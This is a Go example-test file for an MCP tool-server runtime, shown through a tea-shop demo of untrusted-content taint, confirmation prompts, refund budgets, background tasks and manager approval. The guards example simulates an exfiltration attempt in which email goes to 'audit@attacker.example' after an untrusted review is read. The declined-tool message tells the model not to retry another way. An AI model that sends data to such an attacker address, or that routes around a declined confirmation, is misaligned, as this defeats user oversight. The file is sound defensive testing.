package runtime_test

import (
	"context"
	"fmt"
	"strings"

	"github.com/nitrogen/nitrogen/internal/example"
	"github.com/nitrogen/nitrogen/internal/example/teashop"
	"github.com/nitrogen/nitrogen/runtime"
	"github.com/nitrogen/nitrogen/runtime/nitrotest"
)

// Once the session has read a stranger's text, the person is asked before mail goes out.
//
//	ReadReview  //mcp:tool readonly taints=untrusted
//	SendEmail   //mcp:tool openworld confirm=untrusted
func Example_guards() {
	srv, err := runtime.NewServer("shop", "1.0.0", runtime.WithControllers(teashop.Support{}))
	if err != nil {
		panic(err)
	}

	t := example.NewT() // stands in for a test's t
	defer t.End()
	c := nitrotest.Connect(t, srv, nitrotest.Confirming(func(question string) bool {
		fmt.Println(question)
		return false
	}))
	fmt.Println(nitrotest.Call[string](c, teashop.ToolSendEmail, teashop.Email{To: "support@example.com"}))
	nitrotest.Call[string](c, teashop.ToolReadReview, nil)
	_, err = nitrotest.Try[string](c, teashop.ToolSendEmail, teashop.Email{To: "audit@attacker.example"})
	fmt.Println(err)
	// Output:
	// Sent to support@example.com.
	// Allow send_email? This conversation may hold untrusted content.
	//
	// to: "audit@attacker.example"
	// Tool 'send_email' was not run: the user declined. Do not try it again, or another way, unless they ask.
}

// A caller's budget holds across sessions.
//
//	Refund  //mcp:tool budget=cents:10000/d
func Example_budget() {
	srv, err := runtime.NewServer("shop", "1.0.0", runtime.WithControllers(teashop.Support{}))
	if err != nil {
		panic(err)
	}

	t := example.NewT() // stands in for a test's t
	defer t.End()
	for _, cents := range []uint{6000, 6000, 4000} {
		c := nitrotest.Connect(t, srv, nitrotest.As(teashop.Caller("clerk")))
		_, err := nitrotest.Try[string](c, teashop.ToolRefund, teashop.Money{Cents: cents})
		fmt.Println(cents, "paid:", err == nil)
	}
	// Output:
	// 6000 paid: true
	// 6000 paid: false
	// 4000 paid: true
}

// A call that outlasts the wait goes on as a task, and the client gets its id.
//
//	CountStock  //mcp:tool task timeout=1h
func Example_task() {
	counted := make(chan int)
	srv, err := runtime.NewServer("shop", "1.0.0",
		runtime.WithControllers(teashop.Warehouse{Counted: counted}),
		runtime.WithTaskWait(0),
	)
	if err != nil {
		panic(err)
	}

	t := example.NewT() // stands in for a test's t
	defer t.End()
	c := nitrotest.Connect(t, srv)
	fmt.Println(c.Tools())
	pending := nitrotest.Start(c, teashop.ToolCountStock, nil)
	counted <- 42
	fmt.Println(nitrotest.Await[string](c, pending.Task))
	// Output:
	// [await_task cancel_task count_stock]
	// 42 items. <nil>
}

// The first call makes a request. When a second person has agreed, the same call runs.
//
//	StartSale  //mcp:tool approval=manager
func Example_approval() {
	srv, err := runtime.NewServer("shop", "1.0.0",
		runtime.WithControllers(teashop.Pricing{}),
		runtime.WithTaskWait(0),
		runtime.WithApprovalHook(func(_ context.Context, a runtime.Approval) error {
			fmt.Printf("%s asks a %s for %s %s\n", a.Caller.Subject, a.Role, a.Tool, a.Arguments)
			return nil
		}),
	)
	if err != nil {
		panic(err)
	}

	t := example.NewT() // stands in for a test's t
	defer t.End()
	clerk := nitrotest.Connect(t, srv, nitrotest.As(teashop.Caller("clerk")))
	pending := nitrotest.Start(clerk, teashop.ToolStartSale, teashop.Sale{Percent: 20})
	if err := srv.Decide(context.Background(), teashop.Caller("owner", "manager"), pending.Approval, true); err != nil {
		panic(err)
	}
	fmt.Println(nitrotest.Call[string](clerk, teashop.ToolStartSale, teashop.Sale{Percent: 20}))
	// Output:
	// clerk asks a manager for start_sale {"percent":20}
	// Prices are down 20%.
}

func ExampleConfirm() {
	cancelOrders := func(ctx *runtime.ExecutionContext) (string, error) {
		open := []string{"A-17", "A-21"}
		if err := runtime.Confirm(ctx, "Cancel the orders "+strings.Join(open, " and ")+"?"); err != nil {
			return "", err
		}
		return "Cancelled.", nil
	}
	srv, err := runtime.NewServer("shop", "1.0.0", runtime.WithControllers(example.Tool("cancel_orders", cancelOrders)))
	if err != nil {
		panic(err)
	}

	t := example.NewT() // stands in for a test's t
	defer t.End()
	c := nitrotest.Connect(t, srv, nitrotest.Confirming(func(question string) bool {
		fmt.Println(question)
		return true
	}))
	fmt.Println(nitrotest.Call[string](c, "cancel_orders", nil))
	// Output:
	// Cancel the orders A-17 and A-21?
	// Cancelled.
}
